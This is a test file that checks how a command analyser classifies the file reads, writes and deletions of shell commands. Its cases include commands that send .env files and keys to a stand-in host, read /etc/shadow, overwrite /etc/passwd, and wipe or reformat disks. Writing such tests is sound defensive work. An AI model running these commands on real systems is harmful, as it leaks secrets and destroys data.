import { expect, it } from 'vitest';
import { interpretArgv } from '../../../support/interpret.ts';

it.each([
  ['curl -sSLo out.sh https://a.example/x', ['write out.sh']],
  ['curl -O --output-dir dl https://a.example/x.tgz?v=1', ['write dl/x.tgz']],
  ['curl -d@.env -F f=@key;type=text/plain -T notes a.example', ['read .env', 'read key', 'read notes']],
  ['curl --data-raw @.env -d @- -o - --key client.key a.example', []],
  ['curl --data-urlencode a@secret --data-urlencode mail=a@b a.example', ['read secret']],
  ['curl file:///etc/shadow', ['read /etc/shadow']],
  ['curl -T payload file:///etc/passwd', ['read payload', 'write /etc/passwd']],
  ['wget -P dl https://a.example/x.sh', ['write dl/x.sh']],
  ['wget -qO- --post-file=.env a.example', ['read .env']],
  ['http POST a.example f@key body=@.env mail=a@b', ['read key', 'read .env']],
  ['ssh -i key host', []],
  ['ssh host -E log', ['edit log']],
  ['scp -i key -P 22 .env user@host:', ['read .env']],
  ['scp host:/srv/x.sh .', ['write ./x.sh']],
  ['rsync -a --delete empty/ /srv', ['read empty/', 'write /srv', 'delete /srv']],
  ['rsync -a --delete site /srv/', ['read site', 'write /srv/site', 'delete /srv/site']],
  ['rsync -an --delete empty/ /srv', ['read empty/']],
  ['rsync --remove-source-files a host:b', ['read a', 'delete a']],
  ['socat -u FILE:.env TCP:a.example:1', ['read .env']],
  ['socat -u TCP:a.example:1 OPEN:x.sh,creat', ['write x.sh']],
  ['openssl enc -d -aes-256-cbc -in a -out b', ['read a', 'write b']],
  ['openssl rsa -in key -pubout', ['list key']],
  ['gpg -c .env', ['read .env', 'write .env.gpg']],
  ['aws s3 cp .env s3://b/', ['read .env']],
  ['docker cp web:/app/log.txt .', ['write ./log.txt']],
  ['mkfs -t ext4 -L data /dev/sdb1', ['write /dev/sdb1']],
  ['mkfs.ext4 -n /dev/sdb1', []],
  ['mkfs.vfat -F 32 -n BOOT /dev/sdb1', ['write /dev/sdb1']],
  ['wipefs /dev/sdb', []],
  ['wipefs -af /dev/sdb', ['write /dev/sdb']],
  ['fdisk -l /dev/sdb', []],
  ['parted /dev/sdb print', []],
  ['parted -s /dev/sdb mklabel gpt', ['write /dev/sdb']],
  ['sgdisk -Z /dev/sdb', ['write /dev/sdb']],
  ['cryptsetup -q luksFormat /dev/sdb', ['write /dev/sdb']],
  ['usermod -aG sudo dev', ['edit /etc/passwd']],
  ['passwd -S dev', []],
  ['visudo -cf draft', []],
])('%s', (command, files) => expect(interpretArgv(command).files).toEqual(files));

it('copies into a directory that is on the disk', () => {
  expect(interpretArgv('scp host:x.sh /tmp', { files: { '/tmp': null } }).files).toEqual(['write /tmp/x.sh']);
});

it('counts a generated key as a write only where it would replace one', () => {
  const files = { '/keys/old': 'key' };
  expect(interpretArgv('ssh-keygen -f /keys/old', { files }).files).toEqual(['write /keys/old']);
  expect(interpretArgv('ssh-keygen -f /keys/new', { files }).files).toEqual([]);
});

it.each([
  ['mount -t ext4', true],
  ['mount -a', false],
  ['mount /dev/sdb1 /mnt', false],
  ['ifconfig eth0', true],
  ['ifconfig eth0 down', false],
  ['getent passwd dev', true],
  ['getent shadow', false],
])('%s only looks: %s', (command, harmless) => expect(interpretArgv(command).conduct.harmless).toBe(harmless));
